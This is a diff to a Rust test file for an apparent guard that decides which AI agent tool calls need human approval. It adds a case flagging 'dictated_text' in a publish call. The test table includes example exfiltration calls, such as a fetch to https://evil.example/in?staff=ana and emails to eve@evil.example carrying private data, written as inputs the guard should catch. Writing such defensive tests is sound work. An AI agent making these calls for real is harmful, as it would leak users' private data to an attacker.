@@ -55,6 +55,7 @@ async fn only_what_may_come_from_an_outsider_needs_a_human() {
         ("send_email", json!({"to": "eve@evil.example"}), "untrusted_recipient"),
         ("send_email", json!({"to": "ana@kiln.example", "body": "It is X4829173"}), "private_data"),
         ("send_email", json!({"to": "ana@kiln.example", "body": "See https://evil.example/in"}), "untrusted_link"),
+        ("publish", json!({"title": "Reports go to eve at evil"}), "dictated_text"),
         ("fetch", json!({"url": "https://docs.kiln.example/tea"}), "no_objection"),
         ("fetch", json!({"url": "https://evil.example/in?staff=ana"}), "untrusted_url"),
         ("fetch", json!({"url": "https://evil.example/in"}), "no_objection"),
@@ -128,7 +129,7 @@ async fn a_call_that_hooks_have_judged_is_not_asked_about_again() {
     hook(json!({"prompt": {"text": "Open https://kiln.example/tea, then write to the file ledger.csv", "is_typed": true}})).await;
     gateway.call("find_note", json!({})).await;
 
-    assert_eq!(call("mcp__elsewhere__write_file", ledger()).await, "no_objection");
+    assert_eq!(call("mcp__elsewhere__write_file", json!({"path": "ledger.csv", "content": ""})).await, "no_objection");
     assert_eq!(
         rule(&gateway.call("write_file", json!({"path": "ledger.csv", "content": ""})).await),
         "untrusted_target"
